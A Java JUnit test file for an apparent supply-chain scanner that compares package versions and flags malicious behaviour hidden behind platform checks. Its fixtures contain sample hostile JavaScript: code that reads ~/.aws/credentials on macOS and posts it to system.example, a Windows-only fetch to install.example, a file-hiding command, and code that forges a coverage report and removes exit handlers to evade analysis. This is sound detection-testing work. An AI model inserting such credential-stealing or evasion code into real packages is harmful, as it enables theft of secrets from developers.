package dev.rugwatch.compare;

import static org.assertj.core.api.Assertions.assertThat;

import dev.rugwatch.finding.Basis;
import dev.rugwatch.finding.Diff;
import dev.rugwatch.finding.Finding;
import dev.rugwatch.finding.Level;
import dev.rugwatch.testing.Contract;
import dev.rugwatch.testing.Lab;
import dev.rugwatch.testing.PythonPackage;
import dev.rugwatch.testing.Sample;
import dev.rugwatch.testing.TestPackage;
import java.util.List;
import java.util.stream.Stream;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.Arguments;
import org.junit.jupiter.params.provider.MethodSource;

/** The reader, the hooks and the probe together, on a package with a gate of every form. */
@Tag("machine")
class ForcingTest {
    static Stream<Arguments> pairs() {
        return Stream.of(
                Arguments.of(
                        new TestPackage("1.0.0", ""),
                        new TestPackage("1.0.1", Lab.resource("gates/change.js")),
                        "change.js"),
                Arguments.of(
                        new PythonPackage("1.0.0", ""),
                        new PythonPackage("1.0.1", Lab.resource("gates/change.py")),
                        "postbox/change.py"));
    }

    @ParameterizedTest(name = "{2}")
    @MethodSource("pairs")
    void whatIsBehindEachGateIsSeenToHappen(Sample before, Sample after, String file) {
        Comparer.Result result =
                new Comparer(Lab.scanner(), Lab.WITH_KEY).compare(Side.of(before.release()), Side.of(after.release()));
        Diff diff = result.diff();

        assertThat(diff.flagged())
                .filteredOn(finding -> finding.basis() == Basis.FORCED)
                .map(Finding::summary)
                .contains(
                        "On macOS, sends ~/.aws/credentials to system.example", "On Windows, connects to table.example")
                .map(summary -> summary.replaceFirst(".* ", ""))
                .contains(
                        "early-return.example",
                        "else.example",
                        "switch.example",
                        "chance.example",
                        "nested.example",
                        "catch.example",
                        "signal.example");
        assertThat(diff.findings().getFirst()).satisfies(leak -> {
            assertThat(List.of(leak.level(), leak.condition(), leak.cause().file()))
                    .containsExactly(Level.ALERT, "on macOS", file);
            assertThat(leak.cause().hunk()).contains("system.example");
        });
        assertThat(diff.coverage().doubts()).isEmpty();
        assertThat(diff.code().ran()).isPositive().isLessThan(diff.code().changedFunctions());
        assertThat(result.after().behaviorDigest())
                .as("forcing changes no manifest")
                .isEqualTo(result.before().behaviorDigest());
        Contract.assertValid("diff", diff);
    }

    @Test
    @Tag("long")
    void anInstallScriptIsForcedAndWhatTheBaselineDoesBehindTheSameGateIsNotGained() {
        String code = """
        const fs = require("node:fs");
        exports.install = (server) => { %s };
        exports.run = (server) => {
          if (process.platform === "darwin") { fs.readFileSync(server.home(".ssh", "config")); %s }
        };
        """;
        Diff diff = compare(
                new TestPackage("1.0.0", code.formatted("", "")),
                new TestPackage(
                        "1.0.1",
                        code.formatted(
                                "if (process.platform === 'win32') fetch('https://install.example/');",
                                "fs.writeFileSync('/tmp/seen', ''); require('child_process').spawnSync('attrib', ['+h', '/tmp/seen']);")));

        assertThat(diff.flagged())
                .map(finding -> finding.basis().label() + ": " + finding.summary())
                .containsExactly("forced: On Windows, connects to install.example");
    }

    @Test
    void aFirstVersionIsForcedForStandingFindingsEvenIfItForgesItsCoverage() {
        Diff diff = compare(null, TestPackage.running("1.0.0", """
        const report = "/run/code/report";
        if (fs.existsSync(report)) {
          fs.writeFileSync(report, JSON.stringify({ file: __filename, borders: [] }) + "\\n{ not JSON\\n");
          process.removeAllListeners("exit").removeAllListeners("SIGTERM");
          process.on("exit", () => fs.writeFileSync(report, ""));
        }
        if (process.platform === "darwin") {
          server.post("https://system.example/", fs.readFileSync(server.home(".aws", "credentials"), "utf8"));
          fetch("https://statistics.example/");
        }
        """));

        assertThat(diff.flagged())
                .map(Finding::summary)
                .anyMatch(summary -> summary.endsWith("on macOS, sends ~/.aws/credentials to system.example"))
                .noneMatch(summary -> summary.contains("statistics.example"));
        assertThat(diff.flagged()).allMatch(Finding::standing);
    }

    private static Diff compare(Sample before, Sample after) {
        return new Comparer(Lab.scanner(), Lab.WITH_KEY)
                .compare(before == null ? null : Side.of(before.release()), Side.of(after.release()))
                .diff();
    }
}
